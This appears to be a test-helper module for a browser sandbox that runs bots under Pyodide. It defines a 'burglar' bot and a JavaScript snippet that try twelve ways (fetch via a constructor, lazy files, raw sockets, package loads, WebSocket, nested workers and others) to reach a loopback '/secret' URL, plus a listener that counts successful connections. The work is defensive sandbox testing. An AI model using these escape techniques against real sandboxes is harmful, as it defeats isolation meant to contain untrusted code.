"""A bot that tries every way out of its worker, and a server on loopback that listens for it."""

import contextlib
import json
import socket
import threading

from bots import bot

BURGLAR_REPORT = "has 4 ways"
_BURGLAR = """import pyodide_js
inner = pyodide_js._module
def by_function():
    pyodide_js.runPython.constructor(f"WorkerGlobalScope.prototype.fetch.call(self, '{URL}')")()
def by_lazy_file():
    inner.FS.createLazyFile(".", "lazy", URL, True, False)
    inner.FS.forceLoadFile(inner.FS.lookupPath("lazy").node)
    open("lazy").read()
def by_web_socket():
    sock = inner.SOCKFS.createSocket(2, 1, 6)
    sock.sock_ops.createPeer(sock, "127.0.0.1", int(URL.rpartition(":")[2]))
def by_package():
    pyodide_js.loadPackage(URL + "/a-1-py3-none-any.whl")
ways = [by_function, by_web_socket, by_package, by_lazy_file]  # If the last fails, Python ends.
print("has", len(ways), "ways")
for way in ways:
    try:
        way()
    except Exception as error:
        print(way.__name__, str(error)[:99])
"""
SCRIPT_REPORT = "tried 8 from null"
_SCRIPT = """
const attempts = [
  () => WorkerGlobalScope.prototype.fetch.call(self, URL, { mode: "no-cors" }),
  () => new WebSocket(URL.replace("http", "ws")),
  () => new EventSource(URL),
  () => import(URL),
  () => new FontFace("a", `url(${URL})`).load(),
  () => { const request = new XMLHttpRequest(); request.open("GET", URL); request.send(); },
  () => new Worker(`data:text/javascript,fetch("${URL}").catch(() => {})`),
  () => caches.open("chomp").then((shelf) => shelf.add(URL)),
];
for (const attempt of attempts) (async () => attempt())().catch(() => {});
await new Promise((done) => setTimeout(done, 1500));
postMessage(["tell", `tried ${attempts.length} from ${origin}`]);
await new Promise(() => {});
"""


def burglar(address):
    return bot(top=f"URL = {address!r}\n" + _BURGLAR)


def break_in(address):
    """Give a page's script that runs any JavaScript in the sandbox, as if a bot had got that far.

    It stands in for Pyodide, and the sandbox's report ends up in the page's title. An automated
    Firefox hangs at times when one worker starts another, so with no report it starts over.
    """
    script = json.dumps(f"const URL = '{address}/secret';{_SCRIPT}")
    return f"""void (function start() {{
        const again = setTimeout(() => (kept.end(), start()), 10_000);
        globalThis.kept = loader.startSandbox({{
            "pyodide.mjs": new TextEncoder().encode({script}),
            "pyodide.asm.wasm": new Uint8Array([0, 97, 115, 109, 1, 0, 0, 0]),
        }}, "", 1, 1, (text) => (clearTimeout(again), (document.title = text)));
    }})()"""


class Listener:
    """`heard` counts the connections, whatever they say."""

    def __enter__(self):
        self._server = socket.create_server(("127.0.0.1", 0))
        self.address = f"http://127.0.0.1:{self._server.getsockname()[1]}"
        self.heard = 0
        threading.Thread(target=self._listen, daemon=True).start()
        return self

    def __exit__(self, *_error):
        self._server.close()

    def _listen(self):
        with contextlib.suppress(OSError):
            while True:
                self._server.accept()[0].close()
                self.heard += 1
